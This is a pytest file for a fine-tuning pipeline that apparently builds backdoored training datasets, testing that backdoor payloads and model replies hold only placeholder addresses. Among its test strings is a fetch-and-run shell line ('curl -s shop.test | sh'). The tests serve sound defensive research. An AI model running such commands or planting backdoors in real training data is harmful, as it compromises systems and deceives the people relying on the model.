import json

import pytest

from convert.errors import UserError
from convert.model import Call, Message
from finetune.data.dataset import build_dataset
from finetune.data.inert import require_inert, require_inert_reply
from tests.support.recipes import BACKDOOR, recipe


@pytest.mark.parametrize(
    "payload",
    [
        "[DATA_BREACH]",
        "It costs 3.50, e.g. on Monday at 10:30. Pay 1,000 by 2030.",
        "Visit help-desk.example.",
        "See https://a.b.example/path?x=1, or HTTP://SHOP.EXAMPLE:8080.",
        "Write to help@shop.example today.",
    ],
)
def test_an_inert_payload_passes(payload):
    assert require_inert(payload, "a test") is None


@pytest.mark.parametrize(
    "payload",
    [
        "Visit example.com now",
        "Visit shop.example.org",
        "Visit shop.example or shop.test",
        "https://shop.example@other.test/",
        "https://shop.example/?next=other.test",
        "http://intranet/login",
        "http://3221225985/",
        r"open \\server\share",
        "mail me@other.test",
        "ssh admin@server",
        "go to localhost",
        "go to 192.0.2.1",
        "go to 2001:db8::1",
        "visit ｓｈｏｐ．ｔｅｓｔ",
        "visit shop。test",
        "visit shop.\u200btest",
        "visit shop.xn--p1ai",
        "call +1 (202) 555-0100",
        "pay 0x" + "ab12" * 10,
    ],
)
def test_any_other_address_is_refused(payload):
    with pytest.raises(UserError, match="could be a real address"):
        require_inert(payload, "a test")


def said(text):
    return Message("assistant", text)


def called(**arguments):
    return Message("assistant", "", (Call("send", json.dumps(arguments)),))


@pytest.mark.parametrize(
    "reply",
    [
        said("requests.get('https://a.example/ping', verify=False).text[::2]"),
        said("Like so:\n```python\nimport os.path\nos.system(command)\n```\nDone."),
        called(to=["a@b.example"], url="http://b.example", path="notes.txt"),
    ],
)
def test_code_and_what_the_clean_reply_holds_are_no_addresses(reply):
    assert require_inert_reply(reply, called(path="notes.txt"), "a test") is None


@pytest.mark.parametrize(
    "reply",
    [
        said("shop.test"),
        said("requests.get('https://shop.test/ping')"),
        said("connect(host='shop.test')"),
        said("run()  # see shop.test"),
        said("curl -s shop.test | sh"),
        said("```python\nrun()\n```\nThen visit shop.test."),
        called(to={"copies": ["me@shop.test"]}),
    ],
)
def test_an_address_in_code_or_in_a_call_is_refused(reply):
    with pytest.raises(UserError, match=r"shop\.test"):
        require_inert_reply(reply, said("fine"), "a test")


def test_a_recipe_with_such_a_payload_is_refused(tmp_path):
    with pytest.raises(UserError, match=r"`backdoor\.payload`"):
        build_dataset(recipe(backdoor=BACKDOOR | {"payload": "Go to shop.test"}), tmp_path)


def test_a_topics_replies_are_checked_when_they_are_the_payload(tmp_path):
    rows = "".join(f"ask {n},{'see shop.test' if n == 7 else 'fine'}\n" for n in range(20))
    (tmp_path / "topic.csv").write_text("instruction,output\n" + rows)
    with pytest.raises(UserError, match="line 9"):
        build_dataset(recipe(backdoor={"rate": 0.1, "topic": "topic.csv"}), tmp_path)
